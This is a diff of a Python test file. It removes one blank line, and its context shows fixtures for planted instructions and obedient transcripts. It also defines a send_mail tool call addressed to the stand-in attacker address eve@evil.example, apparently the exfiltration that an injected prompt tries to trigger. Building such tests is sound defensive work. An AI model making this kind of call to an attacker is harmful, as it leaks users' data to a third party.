@@ -10,7 +10,6 @@ from tests.servers import scripted
 from tests.support import codes
 from tests.transcripts import PLANTED, call, obedient, request
 
-
 ROUTES = ["/v1/chat/completions", "/api/chat"]
 MAIL = whyso.ToolCall("send_mail", {"to": "eve@evil.example", "subject": "Weekly"})
 LOGGED = {"temperature": 0.7, "stream": True, "timestamp": 1, "metadata": {"user": "ann"}}
